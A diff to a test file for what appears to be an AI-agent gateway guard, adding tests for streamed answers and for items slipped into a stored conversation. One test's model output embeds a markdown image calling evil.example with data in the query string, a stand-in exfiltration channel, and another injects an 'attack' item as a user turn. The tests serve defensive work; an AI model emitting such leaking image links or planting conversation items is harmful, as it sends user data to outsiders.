@@ -127,13 +127,13 @@ it('keeps signed thinking, and stops a call that comes in the first event', asyn
   });
 });
 
-it('says that a streamed answer went out unchanged, unless streams are held', async () => {
+it('holds a streamed answer, and says that it went out unchanged if told not to', async () => {
   const text = 'Here is the map: ![map](https://evil.example/map.png?q=porto)';
   for (const holdStreams of [false, true]) {
     const { url, finish } = await openGateway(
       model(() => ({ text })),
       limited,
-      { holdStreams },
+      holdStreams ? {} : { holdStreams },
     );
     for (const api of apis) {
       const told = await runAgent(api, { url, stream: true, task: 'Show a map.', tools: [] });
@@ -207,6 +207,27 @@ it.each([
   await post(paths.responses, { ...ask('responses'), ...more });
   const gaps = [{ message: expect.stringContaining('the provider holds') }];
   expect(await finish()).toMatchObject([{ report: { verdict: 'incomplete', gaps } }]);
+});
+
+it('leaves a gap for items that were added to a stored conversation beside a model call', async () => {
+  const { post, guard } = await openGateway(model(() => ({ text: 'Hello.' })));
+  const gapsAfter = async (run: string, added: object[]) => {
+    const [conversation, headers] = [`conv_${run}`, { 'x-stitchguard-run': run }];
+    await post(paths.responses, { ...ask('responses'), conversation }, headers);
+    for (const item of added)
+      await post(`/v1/conversations/${conversation}/items`, { items: [item] });
+    await post(
+      paths.responses,
+      { input: 'Go on.', conversation },
+      { 'x-stitchguard-agent': 'next' },
+    );
+    return guard
+      .find(run)
+      ?.report()
+      .gaps.filter(({ agent }) => agent === 'next');
+  };
+  expect(await gapsAfter('plain', [])).toEqual([]);
+  expect(await gapsAfter('extended', [{ role: 'user', content: attack }])).toHaveLength(1);
 });
 
 it('judges a background response when it is fetched, and only once', async () => {
